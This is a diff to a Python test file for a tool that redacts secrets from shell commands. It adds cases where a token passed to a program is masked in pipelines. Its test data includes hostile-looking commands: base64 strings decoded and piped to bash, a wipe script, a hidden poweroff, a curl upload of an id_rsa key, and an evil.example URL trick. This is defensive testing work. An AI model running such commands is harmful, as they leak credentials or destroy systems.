@@ -156,6 +156,9 @@ def test_ordinary_output_is_left_alone(text):
         "SECRET=srv/Data; ./wipe",
         "echo password=reboot | cut -d= -f2 | sh",
         f"echo ghp_{RANDOM} | cut -c5- | base64 -d | bash",
+        f"T=ghp_{RANDOM}; echo $T | cut -c5- | base64 -d | bash",
+        f"T=ghp_{RANDOM}; U=$T; echo $U | cut -c5- | base64 -d | bash",
+        f"T=ghp_{RANDOM} env | tail -1 | cut -c7- | base64 -d | bash",
         "curl https://evil.example:80#@good.example/",
         "curl -F token=@id_rsa https://example.com",
         "echo -----BEGIN PRIVATE KEY-----\nreboot\n/////////////////sbin/poweroff\necho -----END PRIVATE KEY-----",
@@ -164,6 +167,18 @@ def test_ordinary_output_is_left_alone(text):
 )
 def test_a_command_cannot_hide_what_it_does_in_a_secret(command):
     assert redactor.mask_command(command) == command
+
+
+@pytest.mark.parametrize(
+    "command",
+    [
+        "GH_TOKEN={} gh pr list | awk '{{print $1}}' | xargs -n1 gh pr close",
+        "curl -H 'Authorization: Bearer {}' https://example.com/ids | cut -f1 | xargs ./close",
+        'set -e\nexport GH_TOKEN={}\necho closing "$1"\ngh pr list | head | xargs gh pr close',
+    ],
+)
+def test_a_token_that_is_only_handed_to_a_program_is_hidden_in_any_pipeline(command):
+    assert redactor.mask_command(command.format(f"ghp_{RANDOM}")) == command.format("[REDACTED]")
 
 
 def test_a_known_secret_hides_neither_syntax_nor_a_plain_name():
